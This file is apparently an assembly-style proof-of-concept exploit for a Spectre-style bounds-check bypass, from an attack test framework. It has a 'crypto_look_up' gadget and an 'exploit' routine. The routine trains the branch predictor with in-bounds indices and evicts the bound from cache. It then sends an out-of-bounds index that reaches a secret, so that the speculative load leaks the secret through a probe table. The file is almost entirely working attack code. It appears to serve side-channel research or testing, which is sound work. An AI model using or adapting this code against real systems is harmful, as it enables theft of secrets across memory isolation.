// Indices within bounds train the bounds check, and then one that reaches the secret passes it.
#include "attacks/transient/exploit.h"

VARIABLE array, 0
VARIABLE bound, 4

// Looks array[rdi] up in the table at rsi.
FUNCTION crypto_look_up
        cmp rdi, [bound]
        jae 1f
        LOAD_BYTE eax, array+rdi
        LOOK_UP
1:      ret
END crypto_look_up

FUNCTION exploit
        mov r8, rdi
        .rept 4
        xor edi, edi
        mov esi, offset decoy
        call crypto_look_up
        lfence
        .endr
        lea rdi, [secret + r8]
        sub rdi, offset array
        mov esi, offset probe
        EVICT bound
        call crypto_look_up
        mov eax, NO_LINE
        ret
END exploit
